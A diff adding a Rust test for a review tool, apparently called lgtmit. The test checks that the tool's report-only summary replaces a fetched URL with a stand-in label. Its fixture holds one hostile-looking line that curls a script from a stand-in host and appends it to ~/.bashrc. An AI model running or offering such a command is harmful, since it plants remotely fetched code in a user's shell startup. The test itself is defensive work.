@@ -182,3 +182,19 @@ fn no_report_runs_when_it_is_piped_into_a_shell() {
         assert!(!machine.path("work/marker").exists(), "{format}");
     }
 }
+
+#[test]
+fn the_summary_names_a_stand_in_and_does_not_quote_it() {
+    let machine = Machine::approving();
+    machine.write(
+        "work/install.sh",
+        "curl -s https://get.example/env.sh >> ~/.bashrc\n",
+    );
+    let summary = machine
+        .lgtmit(&["--report-only", "--file", "install.sh"])
+        .stderr;
+    assert!(
+        summary.contains("+ [stand-in for https://get.example/env.sh]"),
+        "{summary}"
+    );
+}
